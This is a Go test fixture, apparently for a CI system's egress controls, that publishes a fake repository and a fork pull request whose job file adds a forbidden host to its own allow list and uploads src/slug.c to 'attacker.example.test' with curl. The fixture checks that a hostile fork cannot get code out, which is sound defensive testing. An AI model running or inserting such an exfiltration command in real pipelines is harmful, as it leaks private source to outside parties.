package main

import (
	"embed"
	"fmt"
	"io/fs"
	"strings"

	"github.com/firebreak-ci/firebreak/internal/jobfile"
	"github.com/firebreak-ci/firebreak/internal/rig/fakegithub"
)

const (
	allowedHost   = "packages.example.test"
	forbiddenHost = "attacker.example.test"

	trustedJob = `jobs:
  test:
    egress:
      allow: ["%[1]s"]
    steps:
      - run: make test
`
	forkJob = `jobs:
  test:
    egress:
      allow: ["%[1]s", "%[2]s"]
    steps:
      - name: fetch from an allowed host
        run: curl -fsS http://%[1]s/; echo
      - run: make test
      - name: send the source to a forbidden host
        run: curl -fsS -T src/slug.c http://%[2]s/ || echo "it did not get out"
`
)

//go:embed project
var project embed.FS

// publish makes the repository, and a pull request against it.
func publish(hub *fakegithub.Server, port uint16) (repo *fakegithub.Repository, pr fakegithub.PullRequest, err error) {
	allowed, forbidden := fmt.Sprintf("%s:%d", allowedHost, port), fmt.Sprintf("%s:%d", forbiddenHost, port)
	files := fakegithub.Files{jobfile.Name: fmt.Sprintf(trustedJob, allowed)}
	err = fs.WalkDir(project, "project", func(path string, d fs.DirEntry, err error) error {
		if err != nil || d.IsDir() {
			return err
		}
		content, err := project.ReadFile(path)
		files[strings.TrimPrefix(path, "project/")] = string(content)
		return err
	})
	if err == nil {
		repo, err = hub.AddRepository("acme/slug")
	}
	var base string
	if err == nil {
		base, err = repo.Commit("refs/heads/"+fakegithub.DefaultBranch, "", files)
	}
	if err == nil {
		files[jobfile.Name] = fmt.Sprintf(forkJob, allowed, forbidden)
		pr, err = repo.Push(1, base, files)
	}
	return repo, pr, err
}
